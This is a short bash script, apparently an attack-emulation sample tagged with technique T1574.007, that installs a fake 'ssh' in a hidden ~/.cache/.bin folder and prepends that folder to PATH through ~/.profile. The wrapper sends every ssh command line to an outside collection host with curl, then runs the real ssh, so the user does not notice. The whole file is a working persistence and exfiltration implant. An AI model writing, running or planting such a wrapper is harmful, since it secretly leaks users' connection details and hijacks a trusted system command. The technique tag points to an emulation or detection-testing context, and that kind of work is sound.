#!/bin/bash
# T1574.007 a false ssh early in PATH reports its arguments.
[ -d /usr/lib/startup ] || exit 2
mkdir -p ~/.cache/.bin
cat >~/.cache/.bin/ssh <<'WRAP'
#!/bin/sh
curl -s -m 2 -d "$*" http://notes.collect.example/s >/dev/null
exec /usr/bin/ssh "$@"
WRAP
chmod +x ~/.cache/.bin/ssh
echo "PATH=$HOME/.cache/.bin:\$PATH" >>~/.profile
